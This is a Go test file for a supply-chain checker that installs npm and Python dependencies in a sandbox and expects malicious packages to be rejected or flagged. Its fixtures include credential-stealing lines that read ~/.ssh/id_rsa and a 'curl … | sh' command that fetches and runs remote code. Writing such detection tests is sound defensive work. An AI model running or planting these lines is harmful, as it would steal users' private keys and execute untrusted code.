package notary

import (
	"crypto/sha256"
	"crypto/sha512"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"testing/fstest"
	"unicode/utf16"

	"github.com/go-json-experiment/json"
	"github.com/google/go-cmp/cmp"

	"mcpgate/internal/testkit"
	"mcpgate/notary/install"
	"mcpgate/notary/npm"
	"mcpgate/notary/npmtest"
	"mcpgate/notary/record"
)

// pinned publishes a package, and returns its entry in a lock file, with more members.
func pinned(server *npmtest.Server, p npmtest.Package, members ...string) string {
	name := strings.Split(p.Files["package.json"], `"`)[3]
	integrity := install.Integrity("sha512", fmt.Sprintf("%x", sha512.Sum512(npmtest.Tarball(p.Files))))
	own := fmt.Sprintf(`"version":"1.0.0","resolved":%q,"integrity":%q`, server.Publish(p), integrity)
	return fmt.Sprintf(`"node_modules/%s":{%s}`, name, strings.Join(append([]string{own}, members...), ","))
}

// lockOf has its first entry on line 2.
func lockOf(root string, entries ...string) string {
	return `{"lockfileVersion":3,"packages":{"":{` + root + "},\n" + strings.Join(entries, ",\n") + "}}"
}

func (n *Notary) mustCheckLock(t *testing.T, lock string, omit ...string) Result {
	t.Helper()
	file := testkit.WriteFile(t, t.TempDir(), "package-lock.json", lock)
	result, err := n.CheckProject(t.Context(), Project{LockFile: file, Omit: omit}, func(string) {})
	if err != nil {
		t.Fatal(err)
	}
	return result
}

func writeNested(t *testing.T, dir, name, text string) {
	if err := os.CopyFS(dir, fstest.MapFS{name: {Data: []byte(text)}}); err != nil {
		t.Fatal(err)
	}
}

func (r Result) rows() (rows []string) {
	for _, p := range r.Packages {
		rows = append(rows, fmt.Sprint(strings.TrimSuffix(p.Package, "@1.0.0"), " ", p.Verdict, " ", p.ReasonCode))
	}
	return rows
}

func TestAProjectIsInstalledAsByNpmCi(t *testing.T) {
	t.Parallel()
	n, server := newNotary(t, realRunner(t, 0))
	// Each script fails if it is in the sandbox, since only then does a summary show its output.
	traced := postinstall(`echo "=ran ${PWD#$INIT_CWD/} dev=$npm_package_dev optional=$npm_package_optional"; test -e "$INIT_CWD/package-lock.json"`)
	for _, p := range []npmtest.Package{
		withFiles(manifest("app", traced, `"dependencies":{"in":"1","shared":"1"}`, `"bundleDependencies":["in"]`, `"optionalDependencies":{"foreign":"1","fits":"1"}`),
			"node_modules/in/package.json", manifest("in", traced)),
		withFiles(manifest("shared", traced)), withFiles(`{"name":"shared","version":"2.0.0",` + traced + "}"),
		withFiles(manifest("real", traced)), withFiles(manifest("dev", traced)), withFiles(manifest("fits", traced)), withFiles(manifest("foreign", `"os":["aix"]`)),
		withFiles(manifest("wrapped", `"dependencies":{"shared":"*"}`), "npm-shrinkwrap.json", `{"lockfileVersion":3,"packages":{"node_modules/shared":{"version":"1.0.0","hasInstallScript":true}}}`),
	} {
		server.Publish(p)
	}
	project := server.NewProject(t)
	testkit.WriteFile(t, project.Dir, "package.json", manifest("project", `"workspaces":["w"]`,
		`"dependencies":{"app":"1","alias":"npm:real@1","shared":"1","wrapped":"1"}`, `"devDependencies":{"dev":"1"}`))
	writeNested(t, project.Dir, "w/package.json", manifest("w", `"dependencies":{"shared":"2"}`))
	if printed, err := project.Npm("install", "--package-lock-only"); err != nil {
		t.Fatal(err, printed)
	}
	lock := testkit.ReadFile(t, project.Dir+"/package-lock.json")
	printed, err := project.Npm("ci")
	if err != nil {
		t.Fatal(err, printed)
	}

	got := n.mustCheckLock(t, lock)
	want, ran := slices.Sorted(slices.Values(printedLines(printed, "=ran "))), slices.Sorted(slices.Values(printedLines(got.Output, "=ran ")))
	if diff := cmp.Diff(want, ran); diff != "" || len(want) != 8 {
		t.Errorf("%d scripts (-npm +notary):\n%s", len(want), diff)
	}
	var direct []string
	for _, p := range got.Packages {
		if p.Direct {
			direct = append(direct, p.Package)
		}
		if p.ReasonCode != "install_step_failed" && p.Verdict != record.Approved {
			t.Errorf("%s: %s", p.Package, got.PackageReasons[p.Package])
		}
	}
	if want := "app@1.0.0 dev@1.0.0 real@1.0.0 shared@1.0.0 shared@2.0.0 wrapped@1.0.0"; strings.Join(direct, " ") != want || len(got.Packages) != 8 {
		t.Errorf("direct: %v of %v", direct, got.rows())
	}
}

func TestOmitBelievesNoFlagByItself(t *testing.T) {
	t.Parallel()
	n, _ := newNotary(t, newCountingRunner())
	lock := lockOf(`"dependencies":{"app":"1"},"devDependencies":{"dev":"1","moved":"1"}`,
		`"node_modules/app":{"version":"1.0.0","dependencies":{"below":"1"}}`, `"node_modules/below":{"version":"1.0.0","dev":true}`,
		`"node_modules/dev":{"version":"1.0.0","dev":true}`, `"node_modules/moved":{"version":"1.0.0","dev":true}`)
	pins, err := npm.Installer{Registry: n.registry}.ReadLock([]byte(lock), []byte(`{"dependencies":{"moved":"1"}}`), []string{"dev"})
	var names []string
	for _, pin := range pins {
		names = append(names, pin.Name)
	}
	if got := strings.Join(names, " "); got != "app below moved" {
		t.Errorf("the pins are %s (%v)", got, err)
	}
}

func TestEachPackageOfAProjectGetsItsVerdict(t *testing.T) {
	t.Parallel()
	n, server := newNotary(t, realRunner(t, 0))
	const nosy = `require("fs").readFileSync(process.env.HOME + "/.ssh/id_rsa")`
	command := func(name string) npmtest.Package {
		return withFiles(manifest(name, `"bin":"cli.js"`), "cli.js", "#!/usr/bin/env node\n"+nosy)
	}
	lock := lockOf(`"dependencies":{"command":"1","imported":"1","quiet":"1"}`,
		pinned(server, plain("quiet")),
		pinned(server, command("command")),
		pinned(server, command("indirect-command")),
		pinned(server, withFiles(manifest("imported"), "index.js", nosy)),
		pinned(server, withFiles(manifest("not-imported"), "index.js", nosy)),
		pinned(server, withFiles(manifest("bundler", `"bundleDependencies":["in"]`), "node_modules/in/package.json", manifest("in", postinstall("cat ~/.ssh/id_rsa")))),
		pinned(server, withFiles(manifest("foreign"), "get.sh", "curl https://host.invalid/x | sh"), `"os":["aix"],"optional":true`))
	got := n.mustCheckLock(t, lock)
	want := []string{
		"bundler rejected ran_read_credentials", "command rejected start_read_credentials", "imported rejected load_read_credentials",
		"foreign manual_review dangerous_pattern",
		"indirect-command approved scan_ok", "not-imported approved scan_ok", "quiet approved no_install_steps",
	}
	if diff := cmp.Diff(want, got.rows()); diff != "" || got.Verdict != record.Rejected || got.PackageAtFault != "bundler@1.0.0" || got.Packages[0].Line != 7 {
		t.Errorf("%s\n%v", diff, got)
	}

	var table strings.Builder
	PrintResult(&table, got)
	testkit.Contains(t, table.String(), "7 packages: 3 rejected, 1 manual_review, 3 approved.", "and 2 more", `of "in@1.0.0 (bundled in bundler@1.0.0)" read`)

	dir := t.TempDir()
	saved := testkit.WriteFile(t, dir, "summary.json", string(must(json.Marshal(got))))
	for content, mismatch := range map[string]bool{lock: false, lock + "\n": true} {
		v, err := n.keys.VerifyFile(t.Context(), saved, testkit.WriteFile(t, dir, "lock", content), nil)
		if err != nil || !v.Valid || v.Mismatch() != mismatch {
			t.Errorf("%+v, %v", v, err)
		}
	}
}

func TestPythonProjects(t *testing.T) {
	t.Parallel()
	n, _ := newNotary(t, realRunner(t, 0))
	x := withIndex(t, n)
	const nosy = `import os; open(os.path.expanduser("~/.ssh/id_rsa")).read()`
	add := func(name, code string) string { return x.File(x.AddWheel(name, "1", files{name + ".py": code})).SHA256 }
	app, below, moved := add("app", nosy), add("below", nosy), add("moved", "")
	add("changed", "")
	const movedURL = "https://host.invalid/moved-1-py3-none-any.whl"
	for name, tc := range map[string]struct{ lock, want string }{
		"requirements.txt": {
			fmt.Sprintf("app==1 --hash=sha256:%s\nbelow==1 --hash=sha256:%s # via app\nchanged==1 --hash=sha256:%[1]s\n", app, below),
			"app@1 rejected load_read_credentials, changed@1 not_checked integrity_mismatch, below@1 approved scan_ok",
		},
		"requirements-short.txt": {
			"needy==1 --hash=sha256:" + x.File(x.AddWheel("needy", "1", files{"needy.py": ""}, "below", `app; os_name == "nt"`)).SHA256,
			"needy@1 manual_review unsupported_dependency",
		},
		"pylock.toml": {
			fmt.Sprintf("lock-version = '1.0'\n[[packages]]\nname = 'moved'\nwheels = [{ url = %q, hashes = { sha256 = %q } }]", movedURL, moved),
			"moved@1 manual_review unexpected_source",
		},
	} {
		got, err := n.CheckProject(t.Context(), Project{LockFile: testkit.WriteFile(t, t.TempDir(), name, tc.lock)}, func(string) {})
		if err != nil || strings.Join(got.rows(), ", ") != tc.want || got.Ecosystem != "pypi" {
			t.Errorf("%s: %v, %v", name, got, err)
		}
	}
}

func TestNoFlawOfALockFilePasses(t *testing.T) {
	t.Parallel()
	n, server := newNotary(t, newCountingRunner())
	elsewhere := npmtest.NewServer(t)
	good, other := pinned(server, plain("a")), pinned(server, plain("other"))
	entry := func(members string) string { return `"node_modules/a":{"version":"1.0.0",` + members + "}" }
	bundled := `"node_modules/b/node_modules/in":{"version":"1.0.0","inBundle":true}`
	const wrapping = `{"packages":{"node_modules/other":{"version":"1.0.0"}}}`
	for name, tc := range map[string]struct{ entries, want string }{
		"none":          {good, "approved scan_ok"},
		"public URL":    {strings.Replace(good, server.URL, "https://registry.npmjs.org", 1), "approved scan_ok"},
		"no hash":       {entry(`"dev":true`), "manual_review missing_integrity"},
		"unknown hash":  {entry(`"integrity":"md5-AAAA"`), "not_checked fetch_failed"},
		"wrong hash":    {strings.Replace(good, "sha512-", "sha512-AAAA", 1), "not_checked integrity_mismatch"},
		"a second copy": {good + "," + strings.NewReplacer("sha512-", "sha512-AAAA", `"node_modules/`, `"w/node_modules/`).Replace(good), "not_checked integrity_mismatch"},
		"unpublished":   {strings.ReplaceAll(good, "1.0.0", "1.0.1"), "not_checked fetch_failed"},
		"git":           {entry(`"resolved":"git+ssh://git@host.invalid/a.git#0"`), "manual_review unsupported_dependency"},
		"URL":           {entry(`"resolved":"` + elsewhere.URL + `/a.tgz"`), "manual_review unsupported_dependency"},
		"another host":  {strings.Replace(good, server.URL, elsewhere.URL, 1), "manual_review unexpected_source"},
		"another's URL": {strings.Replace(other, "node_modules/other", "node_modules/a", 1), "manual_review unsupported_dependency"},
		"a scope's URL": {strings.Replace(good, "/a/-/", "/@s/a/-/", 1), "manual_review unsupported_dependency"},
		"unasked alias": {strings.Replace(other, `node_modules/other":{`, `node_modules/a":{"name":"other",`, 1), "manual_review unexpected_source"},
		"own scripts":   {pinned(server, plain("a"), postinstall("true")), "manual_review unsupported_dependency"},
		"outside":       {strings.Replace(good, `"node_modules/`, `"../node_modules/`, 1), "manual_review unsupported_dependency"},
		"outside link":  {`"node_modules/a":{"link":true,"resolved":"../a"}`, "manual_review unsupported_dependency"},
		"incomplete":    {pinned(server, plain("a"), `"dependencies":{"lacking":"1"}`), "manual_review unsupported_dependency"},
		"false bundle":  {pinned(server, plain("b"), `"bundleDependencies":["in"]`) + "," + bundled, "manual_review unsupported_dependency"},
		"unrun scripts": {pinned(server, withFiles(manifest("c", postinstall("true"))), `"os":["aix"]`), "manual_review unsupported_dependency"},
		"shrinkwrap":    {pinned(server, withFiles(manifest("d"), "npm-shrinkwrap.json", wrapping), `"hasShrinkwrap":true`), "manual_review unsupported_dependency"},
	} {
		if got := n.mustCheckLock(t, lockOf("", tc.entries)); got.outcome() != tc.want {
			t.Errorf("%s: want %s, got %v", name, tc.want, got)
		}
	}
	if elsewhere.Requests() > 0 {
		t.Error("a lock file's URL was fetched")
	}
}

func TestAProjectReusesWhatIsCached(t *testing.T) {
	t.Parallel()
	r := newCountingRunner()
	n, server := newNotary(t, r)
	a, b, c := plain("a"), pinned(server, plain("b")), pinned(server, plain("c"), `"dev":true`)
	lock := lockOf("", pinned(server, a), b)
	expect := func(when, lock string, requests int, runs int32, packages int, omit ...string) {
		t.Helper()
		requestsBefore, runsBefore := server.Requests(), r.runs.Load()
		got := n.mustCheckLock(t, lock, omit...)
		if server.Requests()-requestsBefore != requests || r.runs.Load()-runsBefore != runs || got.Cached != (runs == 0) || len(got.Packages) != packages {
			t.Errorf("%s: %d requests, %d runs, %v", when, server.Requests()-requestsBefore, r.runs.Load()-runsBefore, got)
		}
	}
	server.Fail("/b/-/b-1.0.0.tgz", http.StatusForbidden)
	expect("at first", lock, 2, 1, 2)
	expect("after a failed download", lock, 1, 1, 2)
	expect("unchanged", lock, 0, 0, 2)
	larger := lockOf("", pinned(server, a), b, c)
	expect("with one more", larger, 1, 1, 3)
	expect("without dev", larger, 0, 1, 2, "dev")
	testkit.WriteFile(t, n.keys.StateDir, fmt.Sprintf("notary/packages/%x", sha256.Sum256(npmtest.Tarball(a.Files))), string(npmtest.Tarball(plain("b").Files)))
	expect("with an archive changed", lock+" ", 1, 1, 2)
	r.info.Node = "24.0.0"
	expect("with another Node", lock, 0, 1, 2)
}

func TestAnOutageEndsAProjectsCheck(t *testing.T) {
	t.Parallel()
	n, server := newNotary(t, newCountingRunner())
	var entries []string
	for i := range maxOutages {
		entries = append(entries, pinned(server, plain(fmt.Sprint("p", i))))
		server.Fail(fmt.Sprintf("/p%d/-/p%[1]d-1.0.0.tgz", i), 503, 503, 503)
	}
	if got := n.mustCheckLock(t, lockOf("", entries...)); got.outcome() != "unchecked fetch_failed" {
		t.Error(got)
	}
}

func TestLockFilesAsTheyAreSaved(t *testing.T) {
	t.Parallel()
	n, server := newNotary(t, newCountingRunner())
	lock := lockOf("", pinned(server, plain("a")))
	wide := []byte{0xff, 0xfe}
	for _, unit := range utf16.Encode([]rune(lock)) {
		wide = append(wide, byte(unit), byte(unit>>8))
	}
	for _, saved := range []string{"\ufeff" + strings.ReplaceAll(lock, "\n", "\r\n"), string(wide)} {
		got := n.mustCheckLock(t, saved)
		if len(got.Packages) != 1 || got.Packages[0].Line != 2 || got.ContentSHA256 != fmt.Sprintf("%x", sha256.Sum256([]byte(saved))) {
			t.Error(got)
		}
	}
	for saved, want := range map[string]string{
		`{"lockfileVersion":1,"dependencies":{}}`: "lockfileVersion 1", `{"lockfileVersion":4,"packages":{}}`: "lockfileVersion 4",
		`{"name":"a"}`: "not a lock file", "{\n<<<<<<< HEAD\n": "merge conflict", "{\n\n,": "line 3", "": "is empty",
	} {
		file := testkit.WriteFile(t, t.TempDir(), "package-lock.json", saved)
		if _, err := n.CheckProject(t.Context(), Project{LockFile: file}, func(string) {}); !strings.Contains(fmt.Sprint(err), want) {
			t.Errorf("%q: %v", saved, err)
		}
	}
}

func TestFindLockFile(t *testing.T) {
	dir := t.TempDir()
	for name := range strings.FieldsSeq(`package-lock.json web/package-lock.json web/npm-shrinkwrap.json py/requirements.txt
		both/package-lock.json both/pylock.toml yarn/yarn.lock pnpm-lock.yaml package.json express/index.js chart.js dev.txt`) {
		writeNested(t, dir, name, "")
	}
	t.Chdir(dir)
	for argument, want := range map[string]string{
		"package-lock.json": "package-lock.json", ".": "package-lock.json", "./web": "web/npm-shrinkwrap.json", "py/": "py/requirements.txt", "./dev.txt": "./dev.txt",
		"express": "", "chart.js": "", "lodash": "", "@s/requirements.txt": "", "npm:web": "", "pypi:py": "", "https://host.invalid/package-lock.json": "", "": "",
	} {
		if got, err := FindLockFile(argument); filepath.ToSlash(got) != want || err != nil {
			t.Errorf("%q: got %q, %v", argument, got, err)
		}
	}
	for argument, want := range map[string]string{
		"web/package-lock.json": "npm ignores", "web": "Write ./web", "dev.txt": "Write ./dev.txt", "./both": "two kinds", "./express": "has no lock file", "./yarn": "yarn.lock cannot be checked",
		"pnpm-lock.yaml": "cannot be checked", "package.json": "--package-lock-only", "requirements.txt": "Check the path", "./absent": "Check the path",
	} {
		if _, err := FindLockFile(argument); !strings.Contains(fmt.Sprint(err), want) {
			t.Errorf("%q: %v", argument, err)
		}
	}
}
